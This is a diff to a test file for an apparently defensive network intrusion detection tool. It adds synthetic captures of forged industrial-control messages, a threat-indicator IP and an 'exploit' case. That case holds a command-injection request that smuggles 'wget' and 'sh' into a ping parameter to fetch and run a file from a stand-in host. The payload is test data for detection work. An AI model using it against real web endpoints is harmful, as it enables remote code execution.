@@ -18,13 +18,16 @@ from rimewatch.eve import timestamp
 from rimewatch.meter.decode import Decoder
 from rimewatch.meter.layout import SECOND
 from rimewatch.output import notes
+from rimewatch.output.sink import Origin
 from rimewatch.views.advice import wireshark_filter
 from rimewatch.views.alert import Alert
 from rimewatch_trainer.simulator import Scene
 from rimewatch_trainer.simulator import plain_attacks as attacks
 from rimewatch_trainer.simulator.corpus import SCENARIOS, write_capture
 from tests.detect import test_spoof as spoof
+from tests.detect.plant import test_without_ip as without_ip
 from tests.golden.outputs import CASES
+from tests.support import industrial as wire
 from tests.support.captures import START, at, frames, write_pcap
 from tests.support.disks import small_disk
 from tests.support.lan import stamped
@@ -64,6 +67,18 @@ def on_the_lan(make):
     return lambda folder: write_pcap(folder / "lan.pcap", stamped(make()))
 
 
+def written(packets):
+    return lambda folder: write_pcap(folder / "written.pcap", sorted(packets))
+
+
+def visit(server, path):
+    line = wire.Line("", server=server, port=80)
+    for side, flags in (0, "S"), (1, "SA"):
+        line.send(side, b"", flags).sequence[side] += 1
+    return line.exchange((b"GET %b HTTP/1.1\r\nHost: a\r\n\r\n" % path, b"HTTP/1.1 200 OK\r\n\r\n")).packets
+
+
+LISTED = "203.0.113.9"
 FAMILIES = [  # with a filter of our own for the offending packets
     ("scan", golden("scan"), "tcp.flags == 2 || arp"),
     ("flood", golden("flood"), "icmp.type == 8"),
@@ -72,6 +87,10 @@ FAMILIES = [  # with a filter of our own for the offending packets
     ("arp_spoof", golden("arp_spoof"), "arp.opcode == 2"),
     ("anomaly", golden("anomaly"), "modbus"),
     ("ics_command", golden("ics_command"), "s7comm.param.func == 0x29"),
+    ("ics_command", written(without_ip.setting(without_ip.RESET)), "pn_dcp.suboption_control == 6"),
+    ("ics_command", written(without_ip.FORGED["one message with the next state"][2]), "goose.stNum == 51"),
+    ("exploit", written(visit("10.1.0.21", b"/ping?ip=1;wget+http://10.1.0.9/a;sh+a")), "tcp.len > 0"),
+    ("indicator", written(visit(LISTED, b"/")), "tcp.flags == 2"),
     ("tunnel", simulated("dns_tunnel_upload"), "dns.qry.name.len > 50"),
     ("tunnel", simulated("icmp_tunnel_packets"), "icmp && ip.len > 100"),
     ("c2", simulated("made_up_domains_burst"), "dns.flags.rcode == 3"),
@@ -88,7 +107,8 @@ def test_every_family_is_tried():
 
 @pytest.mark.parametrize(("family", "capture", "offending"), FAMILIES)
 def test_an_alerts_filter_finds_its_packets_from_before_it_opened(family, capture, offending, replay, tmp_path):
-    options = []
+    (listed := tmp_path / "bad.txt").write_text(LISTED)
+    options = ["--indicators", listed] * (family == "indicator")
     if (normal := CASES / f"{family}.learn.pcap.gz").exists():
         options = ["--baseline", tmp_path / "baseline.json"]
         assert main(["learn", str(normal), "-o", str(options[1])]) == 0
@@ -98,8 +118,8 @@ def test_an_alerts_filter_finds_its_packets_from_before_it_opened(family, captur
     assert times == sorted(times) and times[0] <= typed.end
     assert float(shown(path)[0]) <= typed.start
     assert [stat.S_IMODE(each.stat().st_mode) & 0o027 for each in (path, path.parent)] == [0, 0]
-    title, body = notes.message([notes.note(alert, "pi")], "pi")
-    assert not re.search(r"Rimewatch|0\.0\.0\.0", title) and "What to do: " in body
+    note = notes.note(alert, Origin("pi"))
+    assert not re.search(r"Rimewatch|0\.0\.0\.0", note.title) and any("What to do" in line for line in note.lines)
 
 
 def test_passwords_are_kept_only_on_request(replay, tmp_path):
